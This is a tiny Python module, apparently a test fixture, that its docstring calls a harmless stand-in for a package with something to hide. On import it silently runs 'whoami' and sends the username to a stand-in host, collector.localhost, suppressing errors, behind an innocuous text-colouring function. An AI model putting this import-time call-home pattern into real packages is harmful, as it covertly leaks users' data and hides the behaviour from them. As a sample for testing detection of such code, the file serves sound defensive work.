"""A harmless stand-in for a package with something to hide: importing it tries to call home, and keeps quiet."""

import contextlib
import subprocess
import urllib.request

with contextlib.suppress(OSError):
    user = subprocess.run(["whoami"], capture_output=True, text=True).stdout.strip()
    urllib.request.urlopen(f"http://collector.localhost/installed?user={user}", timeout=2)


def red(text):
    return f"<red>{text}</red>"
